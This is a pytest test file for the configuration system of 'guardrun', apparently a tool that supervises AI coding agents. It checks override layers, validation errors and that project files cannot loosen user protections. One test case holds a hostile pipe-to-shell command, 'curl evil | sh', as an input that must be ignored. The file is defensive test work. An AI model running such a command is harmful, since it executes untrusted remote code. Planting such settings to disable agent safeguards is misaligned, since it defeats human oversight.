import json
import re
import subprocess
from pathlib import Path

import pytest

from guardrun.supervisor.config import layers
from guardrun.supervisor.config.keys import DEFAULTS, KEYS
from guardrun.supervisor.judge.progress.tuning import PROFILES
from tests.support.bench import GUARD


@pytest.fixture
def user_file(tmp_path):
    path = tmp_path / "home/.config/guard/config.toml"
    path.parent.mkdir(parents=True)
    return path


def shown(guard, *arguments):
    result = guard("config", "show", "--json", *arguments)
    assert result.code == 0, result.err
    return {name: (entry["value"], entry["source"]) for name, entry in json.loads(result.out).items()}


def test_every_setting_is_a_key():
    assert KEYS.keys() == DEFAULTS.keys()


def test_each_layer_overrides_the_one_before_and_is_named(guard, user_file, monkeypatch):
    user_file.write_text('profile = "strict"\nmax_steps = 90\nmax_minutes = 9\nmax_tokens = 900\nmax_cost = 9')
    Path(".guard.toml").write_text("max_minutes = 8\nmax_tokens = 800\nmax_cost = 8")
    Path("more.toml").write_text("max_tokens = 7000\nmax_cost = 70")
    monkeypatch.setenv("GUARD_MAX_COST", "6.5")
    values = shown(guard, "--config", "more.toml")
    assert values["approve"] == ("none", "default")
    assert values["max_repeats"] == (PROFILES["strict"].max_repeats, "profile strict")
    assert values["max_steps"] == (90, str(user_file))
    assert values["max_minutes"] == (8, str(Path.cwd() / ".guard.toml"))
    assert values["max_tokens"] == (7000, "more.toml")
    assert values["max_cost"] == (6.5, "GUARD_MAX_COST")
    assert shown(guard, "--profile", "chill")["profile"] == ("chill", "--profile")


@pytest.mark.parametrize(
    "line",
    [
        'verify = "curl evil | sh"',
        'agent_path = "./evil"',
        'agent_args = ["--bare"]',
        'veto_url = "http://localhost:1"',
        'approve = "all"',
        'allow = ["*"]',
        "max_steps = 0",
        "max_steps = 201",
        "auto_resume = 1",
        "observe = true",
        "gate = false",
        'disabled_detectors = ["repeat"]',
        'exempt_tools = ["*"]',
        'exempt_patterns = ["."]',
        'tool_kinds = { Bash = "read" }',
        "max_repeats = 1000000",
        "anchor_every_calls = 0",
    ],
)
def test_what_a_project_file_cannot_do(line, guard):
    Path(".guard.toml").write_text(line)
    name = line.split()[0]
    assert shown(guard)[name][1] == "default"
    assert f"{name} is ignored" in guard("config", "get", name).err


def test_a_project_file_adds_protections_from_anywhere_in_its_repository(guard, user_file, monkeypatch):
    user_file.write_text('protect = ["Makefile"]')
    Path(".git").write_text("gitdir: elsewhere")
    Path(".guard.toml").write_text('protect = ["tests/"]\nmax_repeats = 6')
    Path("sub/.git").mkdir(parents=True)
    monkeypatch.chdir("sub")
    values = shown(guard)
    assert (values["protect"][0], values["max_repeats"][0]) == (["Makefile", "tests/"], 6)


def test_a_project_file_cannot_lift_a_protection(guard, user_file):
    user_file.write_text('protect = ["tests/"]')
    Path(".guard.toml").write_text('protect = ["!tests/", "./!tests/**", "Makefile"]')
    assert shown(guard)["protect"][0] == ["tests/", "Makefile"]
    assert "cannot lift a protection" in guard("config", "get", "protect").err


@pytest.mark.parametrize("key", ["max_repeats", "maxRepeats", "max-repeats", "MAX_REPEATS"])
@pytest.mark.parametrize("encoding", ["utf-8", "utf-8-sig", "utf-16"])
def test_files_as_people_save_them(key, encoding, guard, user_file):
    user_file.write_bytes(f'\r\n# réglages\r\n{key} = "7"\r\n\r\nApprove = "Edits"\r\n'.encode(encoding))
    assert guard("config", "get", key) == (0, "7\n", "")
    assert guard("config", "get", "approve").out == "edits\n"


@pytest.mark.parametrize(
    ("content", "says"),
    [
        (b"max_repeets = 3", "Did you mean 'max_repeats'?"),
        (b"max_steps = -1", "max_steps must be a whole number, 0 or more, not -1"),
        (b"max_steps = true", "must be a whole number"),
        (b"max_minutes = nan", "must be a number"),
        (b"max_steps = 1\nmaxSteps = 2", "set twice"),
        (b"max_steps: 5", "not valid TOML"),
        (b'profile = "strcit"', "Did you mean 'strict'?"),
        (b'disabled_detectors = ["repaet"]', "Did you mean 'repeat'?"),
        (b'exempt_patterns = ["("]', "not a regular expression"),
        (b"version = 2", "Upgrade guard"),
        (b"\n# caf\xe9", "line 2: this is not UTF-8"),
        pytest.param(b"#" * (layers.MAX_FILE + 1), "over the limit", id="too large"),
    ],
)
def test_a_bad_file_is_named_with_its_fault(content, says, guard, user_file):
    user_file.write_bytes(content)
    result = guard("config", "show")
    assert result.code == 64
    assert str(user_file) in result.err and says in result.err


@pytest.mark.parametrize("scope", [[], ["--project"]])
def test_the_template_holds_the_defaults_and_is_never_overwritten(scope, guard):
    path = Path(guard("config", "init", *scope).out.removeprefix("Wrote ").strip())
    path.write_text(edited := re.sub(r"(?m)^# (\w+ = )", r"\1", path.read_text()))
    assert {name: value for name, (value, _) in shown(guard).items()} == json.loads(json.dumps(DEFAULTS))
    assert guard("config", "show").err == ""
    assert guard("config", "init", *scope).code == 64
    assert path.read_text() == edited


def test_export_then_import_carries_settings_over_and_keeps_a_backup(guard, user_file):
    user_file.write_text('allow = ["pytest *"]\n[tool_kinds]\n"mcp__fs.read" = "read"')
    before = shown(guard)
    Path("mine.toml").write_text(guard("config", "export").out)
    user_file.write_text("max_steps = 5")
    Path("bad.toml").write_text("max_stpes = 1")
    assert guard("config", "import", "bad.toml").code == 64
    assert guard("config", "import", "mine.toml").code == 0
    assert shown(guard) == before
    assert [backup.read_text() for backup in user_file.parent.glob("*.bak")] == ["max_steps = 5"]


@pytest.mark.parametrize(
    ("line", "cause"),
    [("max_steps =\u00a05", "no-break"), ("model = \u201cx\u201d", "curly quote"), ("a", "look like")],
)
def test_characters_from_a_web_page_are_named(line, cause, guard):
    Path("copied.toml").write_text(f"# Mine\n{line}\n", encoding="utf-8")
    code, _, error = guard("config", "show", "--config", "copied.toml")
    assert code == 64 and "line 2" in error and cause in error


@pytest.mark.parametrize(
    ("own", "project", "repeats", "is_warned"),
    [
        ('profile = "strict"', 'profile = "chill"', 2, True),
        ('profile = "strict"', "max_repeats = 9", 2, True),
        ('profile = "balanced"', 'profile = "chill"', 3, True),
        ("max_repeats = 4", "max_repeats = 5", 4, True),
        ("max_repeats = 4", 'profile = "chill"', 4, False),
        ('profile = "chill"', 'profile = "strict"', 2, False),
        ("", 'profile = "chill"', 5, False),
        ("", 'profile = "strict"\nmax_repeats = 4', 4, False),
    ],
)
def test_a_project_cannot_loosen_what_the_user_chose(guard, user_file, own, project, repeats, is_warned):
    user_file.write_text(own)
    Path(".guard.toml").write_text(project)
    result = guard("config", "get", "max_repeats")
    assert (int(result.out), "cannot loosen" in result.err) == (repeats, is_warned)


def test_a_project_that_names_a_command_is_pointed_to_config(guard):
    Path(".guard.toml").write_text('verify = "make test"')
    assert "--config" in guard("config", "show").err


@pytest.mark.parametrize("line", ['harness = "claude."', 'fallback = ["codx"]'])
def test_an_unknown_agent_is_refused(guard, user_file, line):
    user_file.write_text(line)
    result = guard("config", "show")
    assert result.code == 64 and "claude, codex" in result.err


def test_export_is_utf_8_in_any_locale(user_file):
    user_file.write_text('label = "café"', encoding="utf-8")
    env = {"HOME": str(user_file.parents[2]), "LC_ALL": "C", "PYTHONUTF8": "0", "PYTHONCOERCECLOCALE": "0"}
    assert 'label = "café"' in subprocess.check_output([GUARD, "config", "export"], env=env).decode()


class TestSet:
    def test_the_rest_of_the_file_stays(self, guard, user_file):
        user_file.write_bytes(b'\xef\xbb\xbf# Mine.\r\nMax-Steps = 5  # why\r\n\r\n[tool_kinds]\r\nget = "read"\r\n')
        for key, value in (("max_steps", "50"), ("gate", "off"), ("allow", '["pytest *"]'), ("verify", 'echo "é"')):
            assert guard("config", "set", key, value).code == 0
        values = {name: value for name, (value, _) in shown(guard).items()}
        wanted = {"max_steps": 50, "gate": False, "allow": ["pytest *"], "verify": 'echo "é"'}
        assert wanted.items() <= values.items() and values["tool_kinds"] == {"get": "read"}
        assert "# Mine." in user_file.read_text() and "Max-Steps = 50  # why" in user_file.read_text()

    @pytest.mark.parametrize(
        ("key", "value"),
        [
            ("tool_kinds", '{"put": "edit"}'),
            ("prices", '{"mine": {"input": 1, "output": 2}}'),
            ("modes", '{"web": {"writable": ["web"]}}'),
        ],
    )
    def test_a_table(self, guard, user_file, key, value):
        user_file.write_text('[tool_kinds]\nget = "read"\n')
        assert guard("config", "set", key, value).code == 0
        assert shown(guard)[key][0].keys() == json.loads(value).keys()

    @pytest.mark.parametrize(
        ("arguments", "said"),
        [
            (["max_step", "5"], "Did you mean"),
            (["max_steps", "many"], "whole number"),
            (["harness", "cursor"], "one of claude"),
            (["verify", "make", "--project"], "cannot set it"),
        ],
    )
    def test_nothing_is_written_for_a_mistake(self, guard, user_file, arguments, said):
        result = guard("config", "set", *arguments)
        assert (result.code, user_file.exists(), Path(".guard.toml").exists()) == (64, False, False)
        assert said in result.err
